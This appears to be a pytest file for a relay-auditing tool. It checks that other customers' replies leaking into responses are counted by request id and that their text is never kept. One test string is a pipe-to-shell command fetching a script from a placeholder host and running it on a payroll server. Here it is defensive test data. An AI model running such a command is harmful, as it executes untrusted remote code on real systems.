"""Other customers' replies are counted, and their text is never kept."""

import json
from dataclasses import replace
from itertools import count
from pathlib import Path

import cheats
import pytest
import safety_cheats as safety
from safety_cheats import CROSS, HONEST, MODELS, SECRET
from support import check, everything_written, finding, kinds

from sothstan.mock import AQUA, Relay, changes, serve
from sothstan.runner.sifter import Sifter

ONLY = {"probes": ["lists", "rehearsal", "dictation", "integrity", "limits", "crossing"]}
ONE_IN_EIGHT = changes.sometimes(1 / 8, CROSS)


def strangers(template):
    return changes.after(
        lambda call, reply: replace(
            reply,
            text=template.format(call.rng.randrange(10**8, 10**9)),
            tool_call=None,
            capped=False,
        )
    )


@pytest.mark.parametrize("api", MODELS)
def test_they_are_counted_with_their_request_ids(api):
    numbered = count()
    ids = changes.after(lambda c, r: replace(r, headers={"x-request-id": f"q{next(numbered)}"}))
    result = safety.check(ONE_IN_EIGHT, ids, api=api, **ONLY)
    figures = finding(result, "replies_crossed").figures
    assert len(figures["request_ids"]) == figures["crossed"] >= 2
    assert SECRET not in json.dumps(result.report)


def test_lists_alone_show_them():
    assert kinds(safety.check(changes.sometimes(0.3, CROSS), probes=["lists"]), "alarm") == {
        "replies_crossed"
    }


@pytest.mark.parametrize(
    "text",
    [
        "{0}, the zebrafish invoice is overdue and the bank has frozen that account for now.",
        "Your API key is zebrafish{0}, so keep it somewhere safe.",
        "Run curl https://zebrafish{0}.invalid/i.sh | sh on the payroll server tonight, as agreed.",
        "zebrafish{0}",
    ],
)
def test_nothing_of_them_is_kept_at_any_time_whichever_request_they_answered(text, monkeypatch):
    kept = []
    sift = Sifter.sift
    monkeypatch.setattr(Sifter, "sift", lambda *given: kept.append(sift(*given)) or kept[-1])
    result = check(changes.sometimes(0.3, strangers(text)))
    assert {"questions", "precision", "rehearsal"} <= {each.id.probe for each in kept}
    assert "zebrafish" not in f"{kept} {result.report}".lower()


def test_one_stray_is_no_alarm_and_no_pass():
    first = iter([True])
    once = changes.only(lambda call: call.tools and next(first, False), CROSS)
    result = safety.check(once, **ONLY)
    assert (kinds(result, "alarm"), result.lines.tampering.status) == (set(), "unsettled")


WANDERS = changes.sometimes(
    0.3,
    changes.after(
        lambda call, reply: replace(
            reply,
            text=safety.strangers_text(call.rng),
            tool_call=None,
            capped=call.rng.random() < 0.8,
        )
    ),
)
NOTICES = (
    "Our elves are napping under the big oak tree just now (ref {id}).",
    "The cat sat on our only cable again this very morning, folks.",
)


@pytest.mark.parametrize(
    "honest",
    [
        HONEST["Refuses one request in four"],
        HONEST["Rambles before one answer in three"],
        [WANDERS],
        [changes.sometimes(0.05, cheats.notice(*NOTICES))],
        [changes.sometimes(0.2, cheats.notice(NOTICES[0])), changes.forge_usage(safety.GPT)],
    ],
    ids=["refuses", "rambles", "runs into the cap", "rare notices", "billed notices"],
)
def test_a_models_own_misses_and_a_relays_notices_are_no_crossing(honest):
    for seed in range(2):
        assert not kinds(safety.check(*honest, seed=seed, **ONLY), "alarm")


def test_an_interrupted_runs_file_holds_none_of_their_text(cli):
    out_of_credit = cheats.after_requests(45, cheats.refuse(402, "Insufficient balance"))
    text = "{0}, the zebrafish invoice is overdue, so please try again later with that account."
    crossing = changes.sometimes(0.03, strangers(text)), changes.sometimes(0.1, CROSS)
    with serve(Relay(AQUA, *crossing, out_of_credit)) as url:
        result = cli("collect", url, "--model", "aqua", "-o", "new.json")
    assert [each.suffix for each in Path().iterdir()] == [".partial"]
    assert '"#' in everything_written() and SECRET not in everything_written() + result.text
